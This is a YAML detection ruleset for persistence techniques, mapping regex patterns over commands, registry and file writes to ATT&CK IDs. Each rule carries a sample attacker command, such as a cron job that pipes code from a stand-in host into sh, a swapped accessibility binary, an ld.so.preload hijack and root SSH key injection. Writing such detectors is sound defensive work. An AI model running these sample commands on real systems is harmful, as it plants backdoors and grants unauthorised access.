tactic: persistence
indicators:
  - name: run_key_by_command
    says: added a Run key or startup entry from the command line
    attack: T1547.001
    grade: strong
    example: reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v a /d a.exe
    when:
      - {command: ['\breg add|(new|set)-item', 'currentversion/(policies/explorer/)?run|shell folders.*startup'], unless_command: '/d .:/program files'}
      - command: ['\b(x?copy|copy-item|move|move-item|createshortcut|out-file|echo)\b', '/programs/startup']
  - name: run_key
    says: set a Run key
    attack: T1547.001
    grade: weak
    example: {registry: 'HKU\S-1\Software\Microsoft\Windows\CurrentVersion\Run\a', detail: a.exe}
    when:
      - registry: '/currentversion/(policies/explorer/)?run(once(ex)?|services)?/'
  - name: run_key_to_script
    says: pointed a Run key at a script or a temporary folder
    attack: T1547.001
    grade: strong
    example: {registry: 'HKU\S-1\Software\Microsoft\Windows\CurrentVersion\Run\a', detail: powershell -c x}
    when:
      - {registry: '/currentversion/(policies/explorer/)?run(once(ex)?|services)?/', detail: 'powershell|mshta|[wc]script|\.(vbs|js|hta|ps1)\b|/users/public/'}
      - {registry: '/currentversion/run/', detail: '/temp/'}
      - {registry: '/currentversion/run(once)?/', program: 'powershell|pwsh|[wc]script|mshta|winword|excel|wmiprvse'}
  - name: startup_folder
    says: wrote a program or script into a startup folder
    attack: T1547.001
    grade: strong
    example: {wrote: 'C:\Users\ann\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\a.vbs'}
    when:
      - wrote: '/programs/startup/[^/]+\.(exe|dll|vbs|vbe|js|jse|bat|cmd|ps1|hta|scr|jar)$|/(word/startup|xlstart)/[^/~]+\.(wll|xll|dotm|xlam)$'
      - {wrote: '/programs/startup/[^/]+\.(lnk|url)$', program: 'powershell|cmd|[wc]script|mshta'}
  - name: hidden_autostart_by_command
    says: set a little-known autostart entry from the command line
    attack: T1547
    grade: strong
    example: reg add HKCU\Environment /v UserInitMprLogonScript /d a.bat
    when:
      - command: ['\breg add|(new|set)-item|\bsetx\b', 'userinitmprlogonscript|/winlogon.*\b(shell|userinit|notify)\b|image file execution options|silentprocessexit|appinit_dlls|appcertdlls|bootexecute|/print/(monitors|environments)|timeproviders|scrnsave|active setup/installed|office test|command processor.*autorun|inprocserver32|/treatas|cor_profiler|aedebug|/accessibility/ats|autodialdll|servicedll|\bimagepath\b|/shell/open/command|/outlook/webview|startupprograms|/office/\S*addins/|windows/load\b|/netsh\b|/print processors|/cryptography/(oid|providers)|/amsi/|/app paths/|/contextmenuhandlers|/telemetrycontroller|/wds/rdpwd|/hhctrl|/reflectdebugger|/failurecommand']
      - command: '\bnetsh add helper|\bassoc \.\w+=|\bftype \w+=|(add-content|>>|out-file).*\$profile'
      - command: ['^(reg add|(new|set)-itemproperty) ', '/control/lsa\S* .*(security|authentication|notification) packages|/lsaextensionconfig|/networkprovider .*providerpath|/winlogon .*\b(taskman|vmapplet|mpnotify)\b|currentversion/windows .*(/v|-name) (load|run)\b|/rdp-tcp .*initialprogram|/currentversion/svchost |/safeboot/(minimal|network)/|/msdtc/mtxoci|/contentindex/language']
  - name: loose_code_registered
    says: registered a script, or code in a writable folder, as a service or a COM server
    attack: T1546.015
    grade: strong
    example: {registry: 'HKLM\System\CurrentControlSet\Services\a\ImagePath', detail: cmd /c a}
    when:
      - {registry: '/services/[^/]+/(imagepath|parameters/servicedll)$', detail: '(^|/)(cmd|powershell|mshta)(\.exe)? |%comspec%|/users/public/', unless_detail: 'program files'}
      - {registry: '/clsid/[^/]+/(inprocserver32|localserver32|scriptleturl)/(\(default\))?$', detail: 'scrobj\.dll|\.sct$|/(temp|public)/[^/]+\.dll$', unless_program: 'msiexec|tiworker|poqexec'}
  - name: application_autostart
    says: added a template, add-in, extension or profile that a program loads when it starts
    attack: T1137
    grade: medium
    changes: true
    example: {wrote: 'C:\Users\ann\Documents\WindowsPowerShell\profile.ps1', image: cmd.exe}
    when:
      - {wrote: '/(windows)?powershell/(v1\.0/)?[\w.]*profile\.ps1$|/vbaproject\.otm$|/templates/normal\.dotm$|/microsoft/addins/[^/]+\.(xll|wll|xlam?|ppam)$', program: 'cmd|powershell|pwsh|[wc]script|mshta|xcopy|robocopy'}
      - command: '--load-extension=|extensioninstallforcelist|(copy|move|copy-item)\b.*(vbaproject\.otm|normal\.dotm|/xlstart|/word/startup|\.(xll|wll|scr)\b)|createshortcut\(|\bsetx\b.* /m\b.*\bpath\b|\bsetx\b.*\bpath\b.* /m\b'
  - name: feature_enabled
    says: turned on a Windows feature that opens a way in
    attack: T1505
    grade: medium
    example: dism /online /enable-feature /featurename:TelnetClient
    when:
      - command: ['enable-(windowsoptional)?feature|(add|install)-windows(feature|capability)|add-capability', 'telnet|tftp|smb1|powershellv2|subsystem-linux|openssh\.server|powershellwebaccess|rsat']
      - command: '\bwsl --(install|import)|\bwinrm (qc|quickconfig)|\bxp_cmdshell\b'
  - name: hidden_autostart
    says: set a little-known autostart entry
    attack: T1547
    grade: strong
    example: {registry: 'HKU\S-1\Environment\UserInitMprLogonScript', detail: a.bat}
    when:
      - {registry: '/(userinitmprlogonscript|winlogon/(shell|userinit)|image file execution options/[^/]+/debugger|silentprocessexit/[^/]+/monitorprocess|appinit_dlls|command processor/autorun|environment/cor_profiler\w*)$|/appcertdlls/|/office test/', detail: '\w', unless_detail: '^(\(empty\)|explorer\.exe|.*userinit\.exe,?)$', unless_program: 'tiworker|poqexec|msiexec'}
      - {registry: '/control/lsa/(osconfig/)?(security|authentication|notification) packages$|/print/monitors/[^/]+/driver$|/timeproviders/[^/]+/dllname$|/currentversion/windows/(load|run)$|/installed components/[^/]+/stubpath$|/session manager/bootexecute$|/user shell folders/(common )?startup$|/rdp-tcp/initialprogram$|/typelib/.*/win(32|64)/\(default\)$', program: 'reg|powershell|pwsh|[wc]script|mshta'}
  - name: shim_installed
    says: installed an application shim
    attack: T1546.011
    grade: medium
    example: sdbinst -q a.sdb
    when:
      - {command: '\bsdbinst\b.*\.sdb\b', unless_command: 'program files'}
  - name: accessibility_backdoor
    says: replaced an accessibility program
    attack: T1546.008
    grade: strong
    blatant: true
    example: cmd /c copy a.exe C:\Windows\System32\sethc.exe
    when:
      - command: '\b(copy|copy-item|takeown|icacls|mklink|move)\b.*/(sethc|utilman|osk|magnify|narrator|displayswitch)\b'
        unless_command: '^icacls \S+$'
  - name: scheduled_task
    says: made or changed a scheduled task
    attack: T1053.005
    grade: medium
    changes: true
    example: schtasks /create /tn a /tr a.exe /sc daily
    when:
      - {command: '\bschtasks\b.*[-/](create|change\b.*/tr)\b|(register|set)-scheduled(task|job)|ps_scheduledtask|(^|[ /])at (//\S+ )?\d+:\d\d', unless_command: '/tr .:/program files|/tn /?microsoft/office|/xml .:/program'}
  - name: scheduled_script
    says: scheduled a shell, a script or a file in a writable folder
    attack: T1053.005
    grade: strong
    example: schtasks /create /tn a /tr "powershell -c x" /sc onlogon
    when:
      - command: '\bschtasks\b.*[-/](create|change).*[-/]tr .*(\b(cmd|powershell|mshta|[wc]script|rundll32|regsvr32|calc|notepad)\b|/(temp|public)/)|new-scheduledtaskaction.*\b(cmd|powershell|mshta|calc|notepad)\b'
      - command: '^schtasks .*[-/]create.*[-/]tr (.:/(programdata|perflogs|windows/(tasks|debug|help|fonts))|%(programdata|appdata|te?mp|public|localappdata)%|.:/users/[^/]+/appdata/(roaming|local))/[^/ ]+( [-/]|$)'
      - command: '^schtasks .*[-/]create.*[-/]tr .*\b(msiexec .*http|curl |certutil |bitsadmin |ssh .*-\w*r |conhost --headless|forfiles .*/c powershell)'
      - command: '^at (//\S+ )?\d+:\d\d (/\S+ )*(cmd|powershell|rundll32|.:/(windows/temp|programdata|users)/)'
      - command: ['^schtasks .*[-/]create', '[-/]tr (.:/users/[^/]+/appdata|%(local)?appdata%)/', '[-/](sc (minute|onlogon|onstart)|ru (nt authority/)?system)\b']
      - command: ['^schtasks .*[-/]create', '[-/]tr (.:/programdata|%programdata%|\S*/(downloads|music|pictures|videos))/', '[-/]sc minute\b']
      - {command: '^schtasks .*[-/]create.*[-/](tr (.:/windows|%(windir|systemroot)%)/[^/ ]+( [-/]|$)|xml .:/(users/public|perflogs)/)', unless_command: '/explorer\b'}
  - name: task_poses_as_windows
    says: made a task among Windows' own
    attack: T1053.005
    grade: strong
    example: schtasks /create /tn \Microsoft\Windows\Wininet\Cache /tr D:\a.exe /sc onstart
    when:
      - {command: ['^schtasks .*[-/]create', '[-/]tn /?microsoft/windows/'], unless_command: 'program files|/xml .:/windows/'}
  - name: task_run_at_once
    says: started a scheduled task by hand
    tactic: execution
    attack: T1053.005
    grade: weak
    example: schtasks /run /tn a
    when:
      - command: '^(schtasks .*[-/]run\b|start-scheduledtask )'
  - name: service_created
    says: made or repointed a service
    attack: T1543.003
    grade: medium
    example: sc create a binPath= C:\a.exe
    when:
      - {command: '\bsc\b.* (create|config|failure) .*(binpath|command) ?=|\bnew-service\b', unless_command: 'program files'}
      - command: '^(nssm(64)? install |instsrv \S|wmic service .*call (create|change .*pathname)|set-service .*-binarypathname)'
  - name: service_runs_script
    says: pointed a service at a shell or a writable folder
    attack: T1543.003
    grade: strong
    example: sc config Fax binPath= "powershell -c x"
    when:
      - command: '\b(sc|new-service)\b.*(binpath ?=|-binarypathname).*(\b(cmd|powershell|mshta|rundll32)\b|comspec|/(temp|users)/)'
      - command: '^sc (\S+ )?(create|config) .*binpath ?= ?(.:/(programdata|perflogs|windows(/(tasks|debug|help|fonts))?)/[^/ ]+( |$)|//)|^sc (\S+ )?failure .*command ?= ?.*(\b(cmd|powershell)\b|/(temp|public)/)'
  - name: wmi_subscription
    says: made a WMI event subscription
    attack: T1546.003
    grade: strong
    changes: true
    example: wmic /namespace:\\root\subscription path CommandLineEventConsumer create
    when:
      - command: '(commandline|activescript)eventconsumer|__filtertoconsumerbinding|__eventfilter'
      - {command: '\bmofcomp\b.*\.mof', parent: 'cmd|powershell', unless_command: 'program files|/wbem/\S+\.mof'}
  - name: account_created
    says: made or enabled an account
    attack: T1136.001
    grade: strong
    example: net user backup /add
    when:
      - command: '\bnet1? user\b.*/(add|active:y)|\bnew-(local|ad)user\b|\bdsadd (user|computer)|\bnew-(adcomputer|machineaccount)\b|\b(useradd|usermod)\b.*(-o?u ?0|--uid[ =]0|-g ?0|-g root)\b|>> ?/etc/(passwd|shadow)'
      - command: '^net1? users? \S.* /ad( |$)|^net1? users \S.*/add|winnt://.*\.create\(user\b|^(useradd|usermod|adduser) .*(-ou 0|--uid 0|-u 0)\b'
      - command: '\btee -a /etc/(passwd|shadow)( |$)|^sed -i.*:0:0:.* /etc/passwd$'
  - name: service_account_given_login
    says: gave a service's account a shell, a password or a key
    attack: T1098
    grade: strong
    example: usermod -s /bin/bash nobody
    when:
      - command: '^(usermod|chsh) .*(-s|--shell)[ =]?\S*/(ba|da|z)?sh (nobody|daemon|bin|sys|sync|games|lp|mail|news|uucp|man|irc|ftp|operator)$|^(cp|ln) (-\w+ )*/bin/(ba|da)?sh \S*/(nologin|false)$'
  - name: account_changed
    says: changed or removed an account
    attack: T1098
    grade: medium
    example: net user backup /delete
    when:
      - {command: '\bnet1? user (\S+ )*/del|\b(set|rename|remove)-(localuser|adaccountpassword)|(^|[;&|] ?|-c |bin/)(sudo )?(useradd|adduser|userdel|chpasswd|newusers)\b|\bpasswd -d\b|\busermod .*(-p |--password)|\bset-ad(user|computer|accountcontrol|object)\b|\bsetspn\b.* [-/][as] |\bnet1? accounts /\w+:|useraccount .*\b(rename|set)\b', unless_command: '--system|useradd .*-r\b|nologin|/bin/false'}
  - name: password_changed
    says: changed an account's password
    attack: T1098
    grade: strong
    example: net user backup Autumn26x
    when:
      # A password after the name. A quoted name with a space in it only looks like that.
      - {command: '\bnet1? user [^\s/&|>]\S* ([^\s/&|>2]|2[^>])', unless_command: '/add\b', unless_raw: '(?i)\buser\s+"[^"]*\s'}
      # Scripts that set up a host take the password from a variable or a file.
      - {command: '^(echo|printf) (-\w+ )?root:[^ $%{<]+ \| chpasswd|^chpasswd <<< root:[^ $]|^(echo|printf) (-\w+ )?[^ $%{<]+ \| passwd( --stdin)?( root)?( [|>2].*)?$'}
      - command: '\| (chpasswd|passwd)\b[^|]*\| (ba)?sh$'
  - name: password_set_by_script
    says: set an account's password from a script
    attack: T1098
    grade: medium
    example: sh -c "echo ann:$NEW | chpasswd"
    when:
      - command: '\| (chpasswd|passwd)\b|^chpasswd\b|^passwd .*--stdin|\.setpassword\(|^dsmod user .*-pwd |^esxcli system account set .*(-p|--password)\b'
  - name: added_to_admins
    says: added an account to a privileged group
    attack: T1098.007
    grade: strong
    example: net localgroup Administrators backup /add
    when:
      # Windows names its groups in the language that it was installed in. Logs often garble letters outside ASCII.
      - command:
          - '\bnet1? (local)?group\b.*/add?\b|add-(local|ad)groupmember|\bdsmod group .*-addmbr|winnt://.*\.add\('
          - 'admin|s-1-5-32-(544|555)|rendszergazd|rjestelm\S+nvalvoj|y\S{1,2}neticiler|beheerders|администратор|адміністратор|διαχειριστ|管理员|管理員|管理者|관리자|remote ?desktop|bureau \S+ distance|escritorio remoto|desktop remoto|trabalho remota|pulpitu zdalnego|удаленного рабочего|voli asztal|et\S{1,2}ty\S+yd|extern bureaublad|rrskrivbord|uzak masa'
  - name: added_to_group
    says: added an account to a group
    attack: T1098.007
    grade: weak
    example: net localgroup Accounts ann /add
    when:
      - command: '^net1? (local)?group \S+ \S.*/add|^add-(local|ad)groupmember'
  - name: added_to_operators
    says: added an account to a group that can read any file or control the host's services
    attack: T1098.007
    grade: medium
    example: net localgroup "Backup Operators" ann /add
    when:
      - command: ['^net1? (local)?group .*/add|^add-(local|ad)groupmember', '(backup|server|account|print) operators|group policy creator|organization management|remote management|%\w+%.*/add']
      - command: '^esxcli system (account add|permission set .*admin)|^vim-cmd vimsvc/auth/entity_permission_add'
  - name: cloud_access_granted
    says: made a key or granted an administrator's role in a cloud account or a cluster
    attack: T1098.001
    grade: weak
    example: aws iam create-access-key --user-name ann
    when:
      - command: '^(aws iam (create-(access-key|login-profile|user)|attach-user-policy)|az ad (app|sp) credential reset|gcloud iam service-accounts keys create|kubectl create clusterrolebinding|add-mailboxpermission|new-managementroleassignment)\b'
  - name: added_to_unix_admins
    says: added an account to a group that can become root
    attack: T1098.007
    grade: medium
    example: usermod -aG sudo backup
    when:
      - command: '\b(usermod|useradd) .*-a?g ?\S*\b(sudo|wheel|root|adm(in)?)\b|\b(gpasswd -a|adduser) \S+ (sudo|wheel|root)\b'
  - name: account_files_edited
    says: wrote to the account files without the tools made for it
    attack: T1136.001
    grade: strong
    example: {wrote: /etc/passwd, image: /usr/bin/tee}
    when:
      - {wrote: '^/etc/(passwd|shadow)$', program: '(ba|da|z)?sh|tee|sed|cp|mv|dd|curl|wget|python[0-9.]*|perl'}
  - name: web_shell_written
    says: wrote a script into a web server's folder
    attack: T1505.003
    grade: strong
    example: {wrote: 'C:\inetpub\wwwroot\a.aspx', image: w3wp.exe}
    when:
      - {wrote: '/(wwwroot|httpproxy|clientaccess|webapps|htdocs|var/www)/.*\.(aspx?|ashx|jspx?|php)$', program: 'w3wp|cmd|powershell|certutil|curl|wget|xcopy|umworkerprocess|msexchange\w+'}
      - command: ['<\?php|<%', '\b(system|passthru|shell_exec|eval|exec|popen) ?\(', '\$_(get|post|request|cookie)|request[.(]']
      - command: '\b(x?copy|copy-item|echo)\b.*/inetpub/wwwroot|\bappcmd install module|install-transportagent'
      - command: '(> |-outfile |-o |^(x?copy|move|copy-item) .* )\S*.*/(httpproxy/(owa|ecp)|aspnet_client|template/layouts)/\S*\.(aspx?|ashx|asmx)\b|^new-mailboxexportrequest .*\.aspx\b|^set-oabvirtualdirectory .*<script'
      - {wrote: '/(template/layouts|aspnet_client)/.*\.(aspx|ashx|asmx)$', program: 'w3wp|cmd|powershell'}
  - name: server_module_added
    says: added a module to a web server
    attack: T1505.004
    grade: medium
    example: appcmd add module /name:a /type:A.B
    when:
      - command: '^(appcmd add module|new-web(global|managed)module|apxs2? .*-i)\b'
  - name: web_script_written
    says: wrote a script into a web server's folder from a shell or the server itself
    attack: T1505.003
    grade: medium
    example: {wrote: /var/www/html/a.php, image: /usr/bin/tee}
    when:
      - {wrote: '^/(var/www|srv/(www|http)|usr/share/nginx)/.*\.(php\d?|phtml|jspx?|cgi)$', program: '(ba|da|z)?sh|tee|php-fpm[0-9.]*|apache2|httpd|nginx|mysqld|mariadbd|redis-server', unless_wrote: '/(cache|compiled|views|tmp|templates_c)/'}
  - name: system_library_planted
    says: wrote a library into a system folder
    attack: T1574.001
    grade: strong
    example: {wrote: 'C:\Windows\System32\wlbsctrl.dll', image: powershell.exe}
    when:
      - {wrote: '^.:/(windows/(system32|syswow64)(/wbem)?|program files/internet explorer)/[^/]+\.dll$', program: 'powershell|cmd|system|[wc]script|certutil|curl|xcopy|wsmprovhost'}
  - name: cron_changed
    says: added a cron or at job
    attack: T1053.003
    grade: medium
    example: crontab /tmp/jobs
    when:
      - command: '\bcrontab (-u \S+ )?(-( |$)|/|-e)|(>|\btee |\bcp .* )(-a)? ?/(etc/cron|var/spool/cron)|\| ?at (now|\d)|\bsystemd-run .*--on-'
      - {wrote: '^/(etc/(ana)?cron|var/spool/(cron|at))', program: '(ba|da|z)?sh|cp|mv|tee|install|sed|curl|wget|python[0-9.]*|perl|at|crontab'}
  - name: autostart_fetches_code
    says: made cron, a unit or a login script fetch code, or run a hidden or temporary file
    attack: T1053.003
    grade: strong
    example: sh -c "echo '* * * * * curl http://example.test/a | sh' | crontab -"
    when:
      - command: ['^(echo|printf) .*(\| crontab\b|(>|\btee (-a )?) ?\S*(/etc/cron|/spool/cron|rc\.local|\.bashrc|\.(bash_)?profile|/etc/profile|\.service\b))', '\b(curl|wget) [^|>]*\| ?(ba)?sh\b|/dev/tcp/|base64 -d ?\||(\* |@reboot |@hourly |@daily |execstart=|nohup )((/bin/)?(ba)?sh )?(/(tmp|var/tmp|dev/shm)/|/(etc|usr|var|bin|lib)\S*/\.\w)']
      - line: '; (echo|printf) (-e )?(@reboot|\*\S* \* \* \* \*) ([^;]*\b(curl|wget) [^;|]*\| ?(ba)?sh\b|/(tmp|var/tmp|dev/shm)/).*\bcrontab\b'
      - {line: '; (echo|printf) (-e )?(@reboot|\* \* \* \* \*) \S*/\.\w.*\bcrontab\b', unless_line: '/\.(local|config|venv|nvm|pyenv|rbenv|rvm|cargo|acme\.sh)/'}
  - name: service_enabled
    says: set a service to start at boot
    attack: T1543.002
    grade: weak
    example: systemctl enable a
    when:
      - command: '^(systemctl (--\S+ )*(enable|link)|chkconfig --add|loginctl enable-linger|rc-update add) '
  - name: unit_from_temp
    says: installed a unit, a boot script or a cron job from a temporary or hidden place
    attack: T1543.002
    grade: medium
    example: systemctl link /tmp/a.service
    when:
      - command: '^(systemctl (--\S+ )*(enable|link)|systemd-run( -\S+)*|crontab) /(tmp|var/tmp|dev/shm)/|^(cp|mv|ln) (-\w+ )*(/dev/shm/|\S*/\.\w)\S* /etc/(init\.d|rc\d\.d|cron|systemd/system)'
  - name: hook_added
    says: made a package manager, a device rule or another part of the system run a command
    attack: T1546
    grade: medium
    example: sh -c "echo 'APT::Update::Pre-Invoke {\"a\";};' > /etc/apt/apt.conf.d/a"
    when:
      - command: '^(echo|printf) .*((pre|post)-invoke.*/etc/apt/|run\+=.*/udev/rules|\bimport .*\.pth$|alias (sudo|ssh|su|passwd)=.*>)|> /etc/(ssh/sshrc|xdg/autostart/|bash\.bashrc|rc\.d/rc\.local)|> \S*/\.ssh/rc$|^git config .*core\.(fsmonitor|pager|sshcommand) .*/(tmp|dev/shm)/'
  - name: esxi_boot_changed
    says: changed what ESXi runs when it boots, or forced an unsigned package on it
    attack: T1505.006
    grade: medium
    example: esxcli software vib install -v /tmp/a.vib --no-sig-check
    when:
      - command: '^esxcli software (vib (install|update) .*(--no-sig-check|--force|-f\b)|acceptance set .*community)|(> |^(sed -i|cp|mv|vi) .*)/etc/rc\.local\.d/'
  - name: boot_code_changed
    says: wrote to the boot loader's files by hand
    attack: T1542.003
    grade: medium
    example: cmd /c copy a.efi S:\EFI\Microsoft\Boot\bootmgfw.efi
    when:
      - command: '^mountvol \S+ /s$|^(x?copy|move|ren|copy-item) .*bootmgfw\.efi|^bcdedit .*/set \S*bootmgr\S* path '
  - name: sleep_prevented
    says: kept the computer from going to sleep
    attack: T1653
    grade: weak
    example: powercfg /change standby-timeout-ac 0
    when:
      - command: '^powercfg .*((standby|hibernate)-timeout-[ad]c 0|[-/]h(ibernate)? off)|^systemctl mask .*(sleep|suspend)\.target'
  - name: server_changed_login
    says: is a server that wrote a cron job or an SSH key
    attack: T1053.003
    grade: strong
    example: {wrote: /var/spool/cron/root, image: /usr/bin/redis-server}
    when:
      - {wrote: '^/(etc/cron|var/spool/cron)|/\.ssh/authorized_keys$', program: 'redis-server|mysqld|mariadbd|postgres|php-fpm[0-9.]*|apache2|httpd|nginx'}
  - name: unix_autostart
    says: changed a login script, a unit, a hook or SSH's authorised keys
    attack: T1546.004
    grade: medium
    example: sh -c "echo x >> /root/.ssh/authorized_keys"
    when:
      - command: '(>|\btee (-a )?) ?\S*(authorized_keys|\.(bashrc|bash_profile|profile|zshrc|shrc)\b|/etc/(profile|rc\.(local|common)|init\.d/|systemd/system/|update-motd)|\.config/(autostart|systemd))'
      - {wrote: '/\.ssh/(authorized_keys2?|rc)$|/\.(bash(rc|_profile|_login|_logout)|profile|zsh(rc|env))$|/\.config/(autostart/|systemd/user/)|^/etc/(rc\.local|profile(\.d/|$)|bash\.bashrc|init\.d/|update-motd\.d/|xdg/autostart/|udev/rules\.d/|apt/apt\.conf\.d/|modules-load\.d/|ssh/sshrc|networkmanager/dispatcher\.d/)|/systemd/(system|user)(-generators/|/.*\.(service|timer|socket|path|conf)$)|/\.git/hooks/[a-z-]+$|(-packages/[^/]+\.pth|/(site|user)customize\.py)$', program: '(ba|da|z)?sh|cp|mv|tee|install|sed|curl|wget', unless_wrote: '^/run/'}
  - name: root_key_added
    says: added an SSH key for root from a command line
    attack: T1098.004
    grade: strong
    example: sh -c "echo key >> /root/.ssh/authorized_keys"
    when:
      - command: '\b(echo|printf|curl|wget)\b.*(>|\btee (-a )?) ?/root/\.ssh/authorized_keys'
  - name: keys_replaced
    says: threw away an account's SSH keys and put its own in their place, or locked them in
    attack: T1098.004
    grade: strong
    example: sh -c "rm -rf .ssh; mkdir .ssh; echo ssh-rsa AAAA >> .ssh/authorized_keys"
    when:
      - line: '; rm -\w*r\w* (\S*/)?\.ssh/? ;.*(echo|printf) [^;]*(ssh-(rsa|ed25519|dss)|ecdsa-)[^;]*authorized_keys|authorized_keys.*; chattr [^;]*\+\w*i'
  - name: key_pasted
    says: wrote out an SSH key that may log in
    attack: T1098.004
    grade: medium
    example: sh -c "echo ssh-rsa AAAA >> /etc/ssh/keys-root/authorized_keys"
    when:
      - command: '^(echo|printf) .*(ssh-(rsa|ed25519|dss)|ecdsa-sha2\S+) aaaa.*(>|\btee )'
      - command: '^(cp|mv|copy|copy-item|add-content|set-content|curl|wget) .*[/_]authorized_keys2?( -\w+ .*)?$'
  - name: ssh_server_opened
    says: changed the SSH server's settings from a script
    attack: T1098.004
    grade: medium
    example: sed -i s/no/yes/ /etc/ssh/sshd_config
    when:
      - command: '(>|\btee (-a )?|\bsed -i.* ) ?/etc/ssh/sshd_config|/sshd .*-o ?(permitrootlogin|authorizedkeysfile)'
      - {wrote: '^/etc/ssh/sshd_config', program: '(ba|da|z)?sh|tee|sed'}
  - name: second_ssh_server
    says: made an SSH server that lets anyone in
    attack: T1556.003
    grade: strong
    example: ln -sf /usr/sbin/sshd /tmp/su
    when:
      - command: '^ln -\w*s\w* \S*/sshd \S*/(su|chsh|chfn)$|^(telnetd|utelnetd) .*-l ?/bin/(ba|a)?sh|\bstream tcp nowait root /bin/(ba)?sh'
  - name: preload_or_pam
    says: hijacked the dynamic linker or the login stack
    attack: T1574.006
    grade: strong
    example: sh -c "echo /tmp/a.so > /etc/ld.so.preload"
    when:
      - command: '(>|\btee (-a )?|\bsed -i.* ) ?/etc/(ld\.so\.preload|pam\.d/)|ld_preload=/(tmp|dev/shm|var/tmp)'
      - wrote: '^/etc/ld\.so\.preload$'
      - {wrote: '^/etc/pam\.d/|/security/pam_\w+\.so$', program: '(ba|da|z)?sh|cp|mv|tee|sed|curl|wget'}
  - name: system_program_replaced
    says: overwrote or added a program in a system folder from a shell
    attack: T1554
    grade: medium
    example: {wrote: /usr/bin/ls, image: /usr/bin/cp}
    when:
      - {wrote: '^/(usr/)?s?bin/[^/]+$|^/etc/ld\.so\.conf', program: '(ba|da|z)?sh|cp|mv|tee|dd|curl|wget'}
  - name: kernel_module_loaded
    says: loaded a kernel module by hand
    attack: T1547.006
    grade: medium
    example: insmod /tmp/a.ko
    when:
      - command: '\binsmod\b|\bsc create .*type= ?kernel|\bpnputil\b.* [-/](i|a|add-driver)\b'
      - {api: 'init_module$', unless_program: 'kmod|modprobe|systemd.*|udevadm'}
